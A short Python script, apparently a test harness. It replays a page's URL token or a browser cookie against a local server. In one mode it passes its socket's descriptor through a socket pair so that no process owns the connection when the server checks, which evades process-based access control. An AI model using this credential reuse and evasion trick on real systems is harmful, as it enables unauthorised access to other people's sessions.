"""An agent that has come by the page's printed address and a browser's cookie, and tries each."""

import socket
import sys
import time
from urllib.parse import urlsplit

deed, address, cookie = sys.argv[1:]
page = urlsplit(address)


def ask(path, headers, hides):
    """The answer to a GET. With `hides`, no process has the socket open when the page looks."""
    connection = socket.create_connection((page.hostname, page.port))
    lines = "".join(f"{name}: {value}\r\n" for name, value in headers.items())
    connection.sendall(f"GET {path} HTTP/1.0\r\nHost: {page.netloc}\r\n{lines}".encode())
    if not hides:
        connection.sendall(b"\r\n")
        return connection.makefile().read()
    # A corked socket sends its last bytes by itself, a moment after it has gone into the pair.
    connection.setsockopt(socket.IPPROTO_TCP, socket.TCP_CORK, 1)
    connection.sendall(b"\r\n")
    there, back = socket.socketpair()
    socket.send_fds(there, [b"."], [connection.fileno()])
    connection.close()
    time.sleep(2)
    return socket.socket(fileno=socket.recv_fds(back, 1, 1)[1][0]).makefile().read()


for hides in [False, True]:
    if deed == "address":
        answer = ask(f"{page.path}?{page.query}", {}, hides)
    else:
        answer = ask("/cluster", {"Cookie": cookie}, hides)
    print(f"answer: {answer.split()[1]}{' with a cookie' if 'set-cookie' in answer else ''}")
